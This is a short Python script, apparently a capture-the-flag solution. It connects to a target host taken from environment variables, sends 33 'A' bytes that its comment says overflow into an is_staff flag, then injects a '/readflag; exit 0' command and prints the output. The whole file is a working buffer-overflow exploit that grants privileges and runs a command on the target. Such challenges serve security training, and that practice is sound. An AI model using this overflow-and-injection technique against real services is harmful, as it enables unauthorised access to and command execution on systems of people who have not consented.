import os
import socket

with socket.create_connection((os.environ["KIMO_ENDPOINT_TCP_HOST"], os.environ["KIMO_ENDPOINT_TCP_PORT"])) as desk:
    # The 33rd character overflows into is_staff.
    desk.sendall(b"A" * 33 + b"\n/readflag; exit 0\n")
    print(desk.makefile().read())
